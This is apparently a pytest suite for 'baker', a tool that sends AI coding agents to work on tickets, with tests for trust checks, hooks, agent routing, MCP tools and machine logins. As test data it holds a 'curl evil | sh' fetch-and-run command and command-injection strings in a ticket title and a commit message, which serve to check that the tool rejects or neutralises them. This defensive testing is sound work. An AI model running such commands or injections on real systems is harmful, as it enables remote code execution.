import json
import subprocess

import pytest
from bakery import MACHINE, eventually
from helpers import BAKER
from mcp_client import ask_server
from oven_people import Visitor


def test_init_proposes_the_recipes_commands_and_they_need_trust(local, home):
    local.write({"go.mod": "module app\n\ngo 1.22\n", ".env": "A=1\n"})
    local.append(".gitignore", ".env\n")
    local.baker("sync", "-y", "-r", "go")

    assert "not trusted" in local.baker("oven", "init", "-y", status=1)
    local.baker("oven", "init", "-y", "--trust")

    oven = local.toml("baker.toml")["oven"]
    assert (oven["project"], oven["base"], oven["copy"]) == ("APP", "main", [".env"])
    assert oven["verify"] == "go test ./..."
    assert '"go test ./..."' in (home / ".baker/machine.toml").read_text()
    assert local.has(".claude/skills/work-ticket/methods/default/review.md")
    assert "lacks .agents/skills/work-ticket" in local.baker("oven", "start", status=1)
    local.write({"WORKFLOW.md": "Ours.\n"})
    local.assert_settled()
    local.baker("doctor")
    local.commit()
    local.edit("baker.toml", "go test", "curl evil | sh; go test")
    assert "curl evil" in local.baker("oven", "start", status=1)


@pytest.mark.parametrize(
    "executor",
    ["process", pytest.param("tmux", marks=[pytest.mark.needs("tmux"), pytest.mark.slow])],
)
def test_a_ticket_goes_to_done_with_hooks_verification_and_a_report(bakery, executor):
    project = bakery.project
    project.edit("baker.toml", '"process"', f'"{executor}"')
    project.write({".env": "A=1\n", ".git/info/exclude": ".env\n"})
    bakery.set('copy = [".env"]\nverify = "cat .env"')
    for hook in ("after_create", "before_run", "after_run", "after_done"):
        bakery.set(f'hooks.{hook} = "echo {hook} $BAKER_STATE >> ~/hooks"')
    key = bakery.file(title="$(touch ~/pwned); `id` '\" --force #{pane_id};")

    bakery.oven("start", "--trust")
    bakery.finish(key)

    assert bakery.run_states(key) == ["done", "done"]
    assert bakery.on_branch(key, f"memory/log/2026-01-01-{key}.md") == f"Worked {key}.\n"
    assert (
        not bakery.worktree(key) and not bakery.home.has("pwned") and not project.has(f"{key}.txt")
    )
    assert "$(touch ~/pwned)" in bakery.home.read(f"notes/{key}.working.prompt")
    assert bakery.home.read("hooks").splitlines() == [
        "after_create qualification",
        *(f"{h} {s}" for s in ("qualification", "working") for h in ("before_run", "after_run")),
        "after_done done",
    ]
    [evidence] = bakery.api.find("comments", ticket=key)
    assert "Verification passed" in evidence["body"] and "A=1" in evidence["body"]
    report = bakery.oven("report")
    assert bakery.ticket(key)["branch"] in report and "Verification passed" in report
    assert project.baker_json("oven", "report")["effort"][0]["runs"] == 2


@pytest.mark.slow
def test_at_a_limit_the_next_agent_goes_on_with_the_brief(bakery):
    key = bakery.file("working: limit")
    bakery.oven("start")
    bakery.finish(key)

    runs = [(run["agent"], run["state"], run["hit_limit"]) for run in bakery.runs(key)]
    assert runs[1:] == [("first", "cancelled", True), ("second", "done", False)]
    assert "Finish the second half." in bakery.home.read(f"notes/{key}.working.prompt")
    assert bakery.on_branch(key, "half-done.txt") == "not committed\n"
    [archived] = bakery.home.root.glob(f".baker/state/oven/checkouts/*/archive/{key}-hot.md")
    assert "second half" in archived.read_text()

    other = bakery.file("qualification: limit")
    reasons = lambda: [each["message"] for each in bakery.ticket(other)["waiting_on"]]  # noqa: E731
    eventually(lambda: any("second is paused until" in reason for reason in reasons()))
    assert bakery.oven("status").count("is paused until") >= 2
    bakery.oven("stop")
    bakery.oven("once")
    assert bakery.run_states(other) == ["cancelled"]
    bakery.oven("start", "--unpause")
    bakery.finish(other)


@pytest.mark.slow
def test_labels_and_routes_choose_the_agent(bakery):
    bakery.home.append(".baker/machine.toml", '\n[routes]\nworking = "second"\n')
    wanted = {
        bakery.file(): ["first", "second"],
        bakery.file(labels=["agent:first"]): ["first", "first"],
        bakery.file(labels=["agent:first", "agent:second@qualification"]): ["second", "first"],
    }
    unknown = bakery.file(labels=["agent:third"])
    bakery.oven("start")

    assert "'third'" in bakery.wait_for_freeze(unknown)
    bakery.finish(*wanted)
    assert {key: [run["agent"] for run in bakery.runs(key)] for key in wanted} == wanted


@pytest.mark.slow
def test_a_blocker_that_cannot_be_built_on_freezes_the_ticket(bakery):
    project = bakery.project
    left, right, gone, dropped = (bakery.file() for _ in range(4))
    bakery.api.change("tickets", dropped, state="cancelled")
    bakery.oven("start")
    bakery.finish(left, right, gone)
    project.git("branch", "-D", bakery.ticket(gone)["branch"])
    project.commit()
    for key in (left, right):
        project.git("switch", bakery.ticket(key)["branch"])
        project.write({"shared.txt": key})
        project.commit()
    project.git("switch", "main")

    for blockers, cause in (
        ([left, right], "shared.txt"),
        ([gone], "Neither"),
        ([dropped], "cancel"),
    ):
        assert cause in bakery.wait_for_freeze(bakery.file(blockers=blockers))
    assert bakery.oven("report").count("Frozen") == 3


@pytest.mark.slow
def test_two_conductors_take_fifty_tickets_to_done_under_one_cap(bakery):
    project, keys = bakery.project, []
    for number in range(50):
        keys.append(bakery.file(blockers=[keys[number - 10]] if number >= 10 else []))
    other = project.clone()
    try:
        for checkout in (project, other):
            checkout.baker("oven", "start")
        bakery.finish(*keys, seconds=400)
    finally:
        other.baker("oven", "stop", "--agents")

    runs = list(bakery.api.find("runs", project="APP"))
    assert [run["state"] for run in runs] == ["done"] * 100
    assert len({run["conductor"] for run in runs}) == 2
    assert max(sum(r["created"] <= at["created"] < r["ended"] for r in runs) for at in runs) <= 3
    project.git("fetch", other.root, "refs/heads/oven/*:refs/heads/oven/*")
    assert bakery.on_branch("APP-50", "APP-50.txt") == "APP-10.txt APP-20.txt APP-30.txt APP-40.txt"
    for key in keys[40:]:
        project.git("merge", "--no-edit", bakery.ticket(key)["branch"])
    assert len(list(project.root.glob("memory/log/*APP*"))) == 50


def test_an_agent_commits_and_reaches_its_ticket_over_mcp(bakery):
    key = bakery.file("qualification: wait")
    bakery.oven("once")
    bakery.wait_for_act(key)
    variables = bakery.processes("BAKER_JOB")[0].environ()

    def use(tool, **arguments):
        return ask_server([*BAKER, "oven", "tools"], bakery.project, tool, variables, **arguments)

    use("commit", message="--amend $(x)")
    assert bakery.on_branch(key, "half-done.txt") == "not committed\n"
    use("ticket_comment", kind="plan", text="Step one.")
    assert "Step one." in use("ticket_show")
    assert use("ticket_new", title="Child", body="") == "Filed APP-2."
    unknown = '{"jsonrpc": "2.0", "id": "a", "method": "tools/call", "params": {"name": "x"}}'
    printed = subprocess.check_output(
        [*BAKER, "oven", "tools"], input=unknown.encode(), env=variables
    )
    assert (json.loads(printed)["id"], json.loads(printed)["error"]["code"]) == ("a", -32602)
    assert "needs state" in use("ticket_move")
    assert "cannot" in use("ticket_move", state="done")
    use("run_cancel", reason="stuck")
    assert "stuck" in bakery.runs(key)[0]["error_log"]
    assert "Posted" not in use("ticket_comment", kind="plan", text="Too late.")


@pytest.mark.parametrize(
    ("old", "new", "message"),
    [
        ('["second"]', '["secnod"]', "machine.toml:2: there is no [agents.secnod]"),
        ("max_parallel = 3", "max_parallel = -1", "cannot be -1"),
        ('"command"', '"clod"', "no agent addon is named 'clod'"),
        ("[agents.second]", '[agents.second]\ndefault_agent = "x"', "default_agent"),
    ],
)
def test_a_faulty_machine_file_is_named(bakery, old, new, message):
    bakery.home.write({".baker/machine.toml": MACHINE.replace(old, new, 1)})
    assert message in bakery.oven("start", status=1)


def test_files_saved_on_windows_give_the_same_settings(bakery):
    before = bakery.project.baker_json("oven", "config")
    for folder, path in ((bakery.home, ".baker/machine.toml"), (bakery.project, "baker.toml")):
        folder.write({path: "\ufeff" + folder.read(path).replace("\n", "\r\n")})
    assert bakery.project.baker_json("oven", "config") == before
    assert "poll_seconds: 1" in bakery.oven("config")


@pytest.mark.slow
def test_a_conductor_signed_in_as_a_machine_works_a_teams_tickets(bakery, server):
    api = server.as_operator()
    api.create("projects", key="APP", name="app", workspace=next(api.find("workspaces"))["id"])
    machine = server.operate("add-machine", "builder", "--owner", "local")
    login = [*BAKER, "login", server.url, "--client-id", machine["client_id"]]
    subprocess.run(login, input=machine["client_secret"], text=True, check=True)
    bakery.api = api
    bakery.set('verify = "true"\nmax_runs = 5')
    key, unknown = bakery.file(), bakery.file(labels=["agent:third"])

    assert "keeps its own max_runs" in bakery.oven("start", "--trust")

    bakery.wait_for_freeze(unknown)
    bakery.finish(key)
    assert [comment["author"] for comment in api.find("comments", ticket=key)] == [
        "machine builder"
    ]
    bakery.oven("stop")
    bakery.project.baker("login", "--logout")


@pytest.mark.slow
def test_a_conductor_whose_owner_is_removed_stops_its_agents(bakery, server):
    api = bakery.api = server.as_operator()
    api.create("projects", key="APP", name="app", workspace=next(api.find("workspaces"))["id"])
    server.operate("add-user", "colleague", "--rank", "admin")
    machine = server.operate("add-machine", "builder", "--owner", "colleague")
    login = [*BAKER, "login", server.url, "--client-id", machine["client_id"]]
    subprocess.run(login, input=machine["client_secret"], text=True, check=True)
    key = bakery.file("working: wait")
    bakery.oven("start")
    bakery.wait_for_act(key)

    server.operate("remove-user", "colleague")

    eventually(lambda: not bakery.processes("BAKER_JOB"))
    assert (bakery.worktree(key) / "half-done.txt").exists()
    visitor = Visitor(server.url)
    visitor.open(api.call("POST", "me/sign-in-link")["meta"]["path"])
    visitor.open("/needs-you?kind=stranded")
    assert f"/tickets/{key}/edit" in visitor.text
